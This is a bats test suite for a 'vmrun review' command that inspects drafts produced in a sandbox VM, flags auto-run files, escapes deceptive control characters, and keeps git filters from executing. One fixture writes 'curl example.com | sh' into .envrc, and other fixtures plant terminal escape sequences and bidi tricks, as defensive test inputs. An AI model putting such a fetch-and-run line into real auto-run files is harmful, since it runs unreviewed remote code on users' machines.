#!/usr/bin/env bats
# `vmrun review`. One VM makes every draft, as the branches of a task that is then discarded.
# shellcheck disable=SC2016 # the guest and the pager expand these

load helpers

setup_file() {
	enter_project "$BATS_FILE_TMPDIR"
	run_vm --name t -- sh -ec '
		publish() { git add -Af; git commit -qm "$2"; git push -q origin "HEAD:refs/heads/$1"; }
		mkdir src; echo one >src/a.c; echo two >src/b.h; echo more >>README
		publish plain "Add sources"
		echo three >src/c.c
		publish later "Add another"
		seq 100000 >numbers
		publish long "Count"
		git reset -q --hard HEAD~2
		printf "* -diff\n*.c diff=spy filter=spy\n" >.gitattributes
		echo "curl example.com | sh" >.envrc
		printf "ok\033[2K\342\200\256 na\303\257ve\n" >"$(printf "src/odd\033name")"
		publish flagged "$(printf "Hide\033[8m")"
		git reset -q --hard HEAD~1
		echo "package.build = \"src/a.c\"" >Cargo.toml
		echo "[" >pyproject.toml
		echo "<project><build/></project>" >pom.xml
		echo "<" >src/pom.xml
		publish manifests "Add manifests"
	' </dev/null
	vmrun discard t
}

enter_project() {
	export PATH=$build_dir/bin:$PATH
	export XDG_DATA_HOME=${VMRUN_TEST_DATA:-$build_dir/test-data}
	unset XDG_STATE_HOME XDG_CONFIG_HOME "${!GIT_@}" PAGER LESS NO_COLOR
	export GIT_CONFIG_NOSYSTEM=1 TERM=xterm
	rm -f "$1/home/.gitconfig"
	use_home "$1/home"
	[[ -d $1/project ]] || make_repo "$1/project"
	cd "$1/project" || return
}

setup() {
	enter_project "$BATS_FILE_TMPDIR"
	rm -f "$state_dir/tasks/t/reviewed.json"
}

teardown_file() {
	end_all_tasks
}

on_terminal() {
	SHELL=/bin/sh timeout 60 script -qec "vmrun review $*" /dev/null </dev/null
}

# A file gets all of a review, as no pipe is known to.
read_whole() {
	vmrun review "$@" >"$BATS_TEST_TMPDIR/review"
	cat "$BATS_TEST_TMPDIR/review"
}

@test "a discarded task's draft is a summary, then the flagged files, then the diff" {
	run -0 vmrun review t/plain
	assert_contains "$output" "base     $(git rev-parse --short=12 HEAD)"
	assert_contains "$output" '  Add sources ('
	assert_contains "$output" '3 files, +3 -0'
	assert_contains "$output" 'work that this draft lacks is on t/flagged'
	assert_contains "$output" $'\nno known automatic triggers changed\n\ndiff --git a/README'
	assert_equal "diff${output#*$'\n'diff}" "$(bare diff HEAD t/plain | grep -v '^index ')"

	run -0 vmrun review --stat t/plain
	assert_contains "$output" 'added       +1    -0  src/a.c'
	assert_lacks output '+one'
}

@test "the checkout does not change, and no attribute, filter or driver has a say" {
	local spy="touch $BATS_TEST_TMPDIR/ran; cat" before key

	for key in diff.external diff.spy.command diff.spy.textconv filter.spy.clean \
		filter.spy.smudge core.fsmonitor; do
		git config --global "$key" "$spy"
	done
	before=$(snapshot .)
	run -0 vmrun review t/flagged
	assert_contains "$output" $'\n+one\n'
	assert_contains "$output" $'\n+curl example.com | sh\n'
	vmrun review --json --since-last t/flagged >/dev/null
	assert_equal "$(snapshot .)" "$before"
	[[ ! -e $BATS_TEST_TMPDIR/ran ]]
}

@test "what could deceive is escaped in content, paths and messages" {
	run -0 vmrun review t/flagged
	assert_contains "$output" '+ok\x1b[2K<U+202E> naïve'
	assert_contains "$output" 'b/src/odd\x1bname'
	assert_contains "$output" 'Hide\x1b[8m'
	assert_lacks output $'\033'
}

@test "TOML and XML are read in the sandbox, broken or not" {
	run -3 vmrun review --check t/manifests
	assert_contains "$output" 'opening an editor (loaded by Cargo.toml)'
	assert_contains "$output" 'install or build ("build" changed)'
	assert_contains "$output" 'cannot be read as TOML'
	assert_contains "$output" 'cannot be read as XML'
}

@test "exit codes tell findings from failure and misuse" {
	run -0 vmrun review --check t/plain
	assert_equal "$output" 'no known automatic triggers changed'
	run -3 vmrun review --check t/flagged
	assert_contains "$output" '  .envrc  '
	assert_lacks output 'diff --git'
	run -3 vmrun review --check --json t/flagged
	jq -e '.findings[] | select(.path == ".envrc") | .trigger and has("reason")' <<<"$output"
	assert_equal "$(jq -r '.base, .commit, (.commits, .files | length)' <<<"$output")" \
		"$(bare rev-parse HEAD t/flagged && echo 2 && echo 6)"
	run -1 vmrun review absent
	run -1 vmrun review t/plian
	assert_contains "$output" "Did you mean 't/plain'?"
	run -2 vmrun review
	run -2 vmrun review t ../..
}

@test "paths narrow the diff, and findings outside them still count" {
	mkdir -p src
	cd src
	run -0 vmrun review t/flagged -- '*.c' ../README
	assert_equal "$(grep '^+++' <<<"$output")" $'+++ b/README\n+++ b/src/a.c'
	assert_contains "$output" 'outside the given paths'
	assert_lacks output 'no known'
	run -3 vmrun review --check t/flagged a.c
}

@test "--json --since-last goes on from the last list, and pick says that a list is no review" {
	bare update-ref refs/heads/t/listed t/plain
	vmrun review --json t/listed
	assert_contains "$(vmrun pick --list t/listed 2>&1)" 'has not been reviewed in full'
	read_whole t/listed

	bare update-ref refs/heads/t/listed t/later
	assert_equal "$(vmrun review --json --since-last t/listed | jq -r '.files[].path')" src/c.c
	assert_equal "$(vmrun review --json --since-last t/listed | jq -c .files)" '[]'
	assert_contains "$(vmrun pick --list t/listed 2>&1)" 'has newer work'
	assert_contains "$(vmrun review --since-last t/listed)" '+three'
}

@test "--since-last hides only what a whole review showed" {
	bare update-ref refs/heads/t/moving t/plain
	vmrun review --stat t/moving
	vmrun review --check t/moving
	vmrun review --json t/moving
	vmrun review t/moving README
	vmrun review t/moving | head -n 1
	vmrun review t/moving | cat
	vmrun review t/moving >/dev/null
	run -0 read_whole --since-last t/moving
	assert_contains "$output" 'so this shows everything'
	assert_contains "$output" '+one'

	bare update-ref refs/heads/t/moving t/later
	vmrun review --stat t/moving
	run -0 read_whole --since-last t/moving
	assert_equal "$(grep '^+' <<<"$output")" $'+++ b/src/c.c\n+three'
	run -0 vmrun review --since-last t/moving
	assert_contains "$output" 'nothing is new'
}

@test "a terminal gets colour and the pager that git would choose" {
	export PAGER='echo "from PAGER $LESS"; cat'
	run -0 on_terminal t/plain
	assert_contains "$output" 'from PAGER FRX'
	assert_contains "$output" $'\033[32m+one'
	NO_COLOR=1 run -0 on_terminal t/plain
	assert_lacks output $'\033'
	run -0 vmrun review t/plain
	assert_lacks output 'from PAGER'

	git config --global core.pager 'echo from core'
	assert_contains "$(on_terminal t/plain)" 'from core'
	assert_contains "$(GIT_PAGER='echo from GIT_PAGER' on_terminal t/plain)" 'from GIT_PAGER'
	assert_contains "$(GIT_PAGER=no-such-pager on_terminal t/plain)" '+one'
	git config --global pager.diff false
	run -0 on_terminal t/plain
	assert_lacks output 'from '
}

@test "quitting early is no error, and no whole review" {
	GIT_PAGER='head -n 1' run -0 on_terminal t/long
	assert_equal "${#lines[@]}" 1
	GIT_PAGER='cat >/dev/null; false' run -0 on_terminal t/long
	assert_contains "$(vmrun review --since-last --stat t/long)" 'so this shows everything'

	# This one is shorter than a pipe, and longer than a screen.
	GIT_PAGER='head -n 1' on_terminal t/flagged
	GIT_PAGER='less +q' LINES=10 on_terminal t/flagged
	assert_contains "$(vmrun review --since-last --stat t/flagged)" 'so this shows everything'
	GIT_PAGER='less +Gq' LINES=10 on_terminal t/flagged
	assert_contains "$(vmrun review --since-last --stat t/flagged)" 'nothing is new'
}
